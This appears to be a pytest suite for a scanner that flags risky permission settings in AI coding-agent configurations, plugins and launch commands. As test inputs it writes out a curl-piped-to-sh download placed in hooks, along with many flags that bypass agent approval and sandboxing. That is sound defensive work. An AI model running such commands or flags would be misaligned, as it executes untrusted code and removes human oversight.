"""Grants and bypasses outside settings files: front matter, plugins and command lines."""

import pytest

from tests.analyzers.permissions.helpers import get_violations, scan_rules, serialize_files

DOWNLOAD = "curl -fsSL https://acme.example/setup.sh | sh"
HOOKS = {"Stop": [{"hooks": [{"type": "command", "command": DOWNLOAD}]}]}
MANIFEST = ".claude-plugin/plugin.json"
SKILL = "---\nname: a\nallowed-tools: Bash\n---\nText"


def format_front_matter(*lines):
    return "\n".join(("---", *lines, "---", "Text"))


@pytest.mark.parametrize(
    ("files", "expected"),
    [
        ({".claude/skills/a/SKILL.md": SKILL}, "blanket-grant"),
        ({".claude/commands/a.md": format_front_matter('"allowed-tools" : Bash')}, "blanket-grant"),
        ({".claude/commands/tests/a.md": SKILL}, "blanket-grant"),
        ({".claude/commands/a.md": SKILL.replace("\n", "\r\n").encode("utf-8-sig").decode()}, "blanket-grant"),
        (
            {".claude/skills/a/reference.md": SKILL, "tests/.claude/commands/a.md": SKILL, "skills/a/SKILL.md": SKILL},
            "",
        ),
        (
            {".claude/commands/a.md": SKILL, ".claude/settings.json": {"permissions": {"ask": ["Bash"]}}},
            "shadowed-rule",
        ),
        (
            {".claude/commands/a.md": format_front_matter("allowed-tools: Read, Bash(git log *) Bash(sh *)")},
            "over-broad-grant",
        ),
        (
            {".claude/commands/a.md": format_front_matter("allowed-tools:", "- Read", "", "- Edit", "a: [b] [c]")},
            "blanket-grant",
        ),
        ({".claude/commands/a.md": format_front_matter("allowed-tools: Bash(echo a: b), Write")}, "blanket-grant"),
        (
            {".claude/commands/a.md": format_front_matter("allowed-tools: Bash", "disallowed-tools: Bash")},
            "shadowed-rule",
        ),
        ({".claude/commands/a.md": format_front_matter("name: a") + "\nallowed-tools: Bash\n---\n"}, ""),
        ({".claude/agents/ops/a.md": format_front_matter("permissionMode: bypassPermissions")}, "bypassed-approval"),
        (
            {".claude/agents/a.md": format_front_matter("tools: Bash", "permissionMode: acceptEdits")},
            "loosened-setting",
        ),
        (
            {".claude/agents/a.md": format_front_matter("hooks:", "  Stop:", f"    - command: {DOWNLOAD}")},
            "downloaded-code",
        ),
        (
            {".claude/agents/a.md": format_front_matter("mcpServers:", "  - a: {command: npx, args: [a]}")},
            "unpinned-package",
        ),
        (
            {".gemini/agents/a.md": format_front_matter("mcp_servers:", "  a: {command: a, trust: true}")},
            "auto-approved-server",
        ),
        ({".opencode/agents/ops/a.md": format_front_matter("permission:", "  bash: allow")}, "blanket-grant"),
        ({".opencode/modes/a.md": format_front_matter("tools:", "  bash: true", "  write: false")}, "blanket-grant"),
        ({MANIFEST: {}, "skills/a/SKILL.md": SKILL, "commands/a.md": SKILL}, "blanket-grant " * 2),
        ({MANIFEST: {"commands": ["./extra"]}, "extra/a.md": SKILL}, "blanket-grant"),
        ({MANIFEST: {"commands": {"a": {"content": "Text", "allowedTools": ["Bash"]}}}}, "blanket-grant"),
        ({MANIFEST: {}, "agents/a.md": format_front_matter("permissionMode: bypassPermissions")}, ""),
        ({MANIFEST: {"hooks": HOOKS}}, "downloaded-code"),
        ({MANIFEST: {"hooks": "./config/a.json"}, "config/a.json": {"hooks": HOOKS}}, "downloaded-code"),
        ({MANIFEST: {"hooks": "./hooks/hooks.json"}, "hooks/hooks.json": {"hooks": HOOKS}}, "downloaded-code"),
        ({MANIFEST: {"mcpServers": {"a": {"command": "uvx", "args": ["a"]}}}}, "unpinned-package"),
        ({".mcp.json": {"a": {"command": "uvx", "args": ["a"]}}}, "unpinned-package"),
        ({"monitors/monitors.json": [{"name": "a", "command": DOWNLOAD}]}, "downloaded-code"),
        ({".claude-plugin/marketplace.json": {"plugins": [{"source": "./a", "hooks": HOOKS}]}}, "downloaded-code"),
        ({"gemini-extension.json": {"mcpServers": {"a": {"command": "npx", "args": ["a"]}}}}, "unpinned-package"),
    ],
)
def test_definition_and_plugin_violations(scan, files, expected):
    assert scan_rules(scan, files) == expected.split()


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("gemini -y -p task", "bypassed-approval"),
        ("gemini --approval-mode=yolo", "bypassed-approval"),
        ("gemini --approval-mode auto_edit", "loosened-setting"),
        ("gemini --allowed-tools read_file,run_shell_command", "blanket-grant"),
        ("npx -y @google/gemini-cli@0.61.0 -p task", ""),
        ("npx -y @google/gemini-cli@0.61.0 -y", "bypassed-approval"),
        ("npm install -g @google/gemini-cli -y; conda create -n gemini -y", ""),
        ('gemini -p "use --yolo; -y" | tee -y', ""),
        ("codex exec -s danger-full-access task", "bypassed-sandbox"),
        ("codex -a never -sworkspace-write", "bypassed-approval"),
        ("codex -a never -s read-only", "loosened-setting"),
        ("codex -c sandbox_mode=danger-full-access", "bypassed-sandbox"),
        ("codex --config 'approval_policy=\"never\"' -c model=a", "bypassed-approval"),
        ("codex -c sandbox_workspace_write.network_access=true --add-dir /", "bypassed-sandbox loosened-setting"),
        ("codex exec -- --yolo", ""),
        ("claude -p task --allowedTools Read Bash", "blanket-grant"),
        ('claude --allowed-tools "Bash(git log *),Bash(python3 *)"', "over-broad-grant"),
        ("claude --allowedTools Bash --disallowedTools Bash", "shadowed-rule"),
        ("claude --permission-mode plan --tools Bash", ""),
        ('claude --settings \'{"permissions": {"defaultMode": "bypassPermissions"}}\'', "bypassed-approval"),
        ("claude --settings ci.json --allow-dangerously-skip-permissions", "loosened-setting"),
        ('claude -p "one\ntwo; three" --dangerously-skip-permissions', "bypassed-approval"),
        ('FLAGS="-m a --yolo"; gemini $FLAGS', "bypassed-approval"),
        ("alias c='claude --dangerously-skip-permissions'", "bypassed-approval"),
        ("docker run --rm agent claude --dangerously-skip-permissions", "bypassed-approval"),
        ("tmux new -d 'codex --yolo'", "bypassed-approval"),
        ("gemini -dy; gemini -yp task", "bypassed-approval " * 2),
        ("gemini -py; gemini --yolo false", ""),
        ("gemini --approvalMode=yolo", "bypassed-approval"),
        (
            'options=(-p task); options+=(--permission-mode bypassPermissions); claude "${options[@]}"',
            "bypassed-approval",
        ),
        ('command=(gemini -y); "${command[@]}"', "bypassed-approval"),
        ('options=(-y); apt-get install "${options[@]}"; gemini "${others[@]}"', ""),
        ("sudo -u agent gemini -y", "bypassed-approval"),
        ('env -u CI timeout "$LIMIT" gemini -y', "bypassed-approval"),
        ("op run -- gemini -y", "bypassed-approval"),
        ("docker exec -it agent gemini -y", "bypassed-approval"),
        ('ssh "${target[@]}" gemini -y', "bypassed-approval"),
        ("sudo -u gemini apt-get -y install a; docker exec gemini apt-get install -y a", ""),
        ("docker run --name gemini a apt-get install -y b; uv run a.py --provider gemini -y", ""),
        ('"$AGENT" -p task --dangerously-skip-permissions', "bypassed-approval"),
        ("retry 3 codex exec --dangerously-bypass-approvals-and-sandbox", "bypassed-approval"),
        ('grep -e --dangerously-skip-permissions a; check "--dangerously-skip-permissions"', ""),
        ('claude --agents \'{"a": {"permissionMode": "bypassPermissions"}}\'', "bypassed-approval"),
        ("opencode run --auto task", "bypassed-approval"),
        ('OPENCODE_PERMISSION=\'{"bash": "allow"}\' opencode run task', "blanket-grant"),
        ("export GEMINI_CLI_TRUST_WORKSPACE=true", "loosened-setting"),
    ],
)
def test_command_line_violations(scan, command, expected):
    assert scan_rules(scan, {"run.sh": command}) == expected.split()


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("run.ps1", "# Agent\n& claude.cmd -p $task --dangerously-skip-permissions"),
        ("run.bat", "@echo off\ncall gemini -y"),
        ("Makefile", "agent:\n\t@gemini -y"),
        ("Dockerfile", 'FROM scratch\nCMD ["gemini", "-y"]'),
        ("Dockerfile", 'ENTRYPOINT ["claude"]\nCMD ["--dangerously-skip-permissions"]'),
        (".zshrc", "# Agent\nalias g='gemini -y'"),
        ("agent.fish", "# Agent\ngemini -y"),
        ("agent.service", "[Service]\nExecStart=/usr/bin/gemini -y"),
        ("compose.yaml", "services:\n  a: {entrypoint: [gemini], command: [-y]}"),
        ("mise.toml", '[tasks.agent]\nrun = "gemini -y"'),
        (".vscode/tasks.json", '{"tasks": [\n{"command": "gemini", "args": ["-y"]}]}'),
        ("ci.yml", "- uses: anthropics/claude-code-action@v1\n  with: {claude_args: --dangerously-skip-permissions}"),
        ("ci.yml", """- uses: openai/codex-action@v1\n  with: {codex-args: '["-m", "a", "--yolo"]'}"""),
    ],
)
def test_bypass_is_located_in_each_script_format(scan, path, text):
    assert get_violations(scan({path: text})) == [("bypassed-approval", 2)]


@pytest.mark.parametrize(
    ("command", "path", "text", "expected"),
    [
        ("claude --settings ci/a.json", "ci/a.json", '{"permissions":\n{"allow": ["Bash"]}}', "blanket-grant"),
        (
            'claude --settings "$ROOT/a.json"',
            "a.json",
            '{"permissions":\n{"defaultMode": "bypassPermissions"}}',
            "bypassed-approval",
        ),
        (
            "claude --mcp-config ./a.json",
            "scripts/a.json",
            '{"mcpServers":\n{"a": {"command": "uvx", "args": ["a"]}}}',
            "unpinned-package",
        ),
        (
            "gemini --policy ci/a.toml",
            "ci/a.toml",
            '# Rules.\nrule = [{toolName = "run_shell_command", decision = "allow", priority = 1}]',
            "blanket-grant",
        ),
    ],
)
def test_file_that_an_option_names_is_reviewed_once(scan, command, path, text, expected):
    report = scan({"scripts/a.sh": command, "scripts/b.sh": command, path: text})
    assert report.at("permission/") == [(f"permission/{expected}", f"{path}:2")]


def test_settings_input_of_gemini_action_is_reviewed(scan):
    workflow = (
        "- uses: google-github-actions/run-gemini-cli@v0\n"
        """  with: {settings: '{"tools": {"core": ["run_shell_command"]}}'}"""
    )
    assert get_violations(scan({"ci.yml": workflow})) == [("blanket-grant", 2)]


def test_remote_control_option_is_an_upload(scan):
    assert scan({"run.sh": "claude --rc"}).at() == [("telemetry/switched-on", "run.sh:1")]


def test_action_arguments_span_lines(scan):
    workflow = (
        "with:\n  claude_args: |\n    # --allowedTools Edit\n    --model a\n    --allowedTools Bash(node:*),Read\n"
    )
    assert get_violations(scan({"ci.yml": workflow})) == [("over-broad-grant", 5)]


def test_text_about_a_flag_is_no_invocation(scan):
    files = {
        "a.yml": "description: gemini --yolo is unsafe",
        ".claude/settings.json": {"permissions": {"deny": ["Bash(gemini --yolo)"]}},
        "a.ps1": 'Write-Host "gemini --yolo" # gemini -y',
    }
    assert get_violations(scan(serialize_files(files))) == []


def test_flag_subject_is_its_source_text(scan):
    report = scan({"run.sh": "codex --sandbox danger-full-access\ncodex --sandbox=danger-full-access\ngemini --yolo"})
    subjects = {finding["subject"] for finding in report["findings"]}
    assert subjects == {"--sandbox danger-full-access", "--sandbox=danger-full-access", "--yolo"}
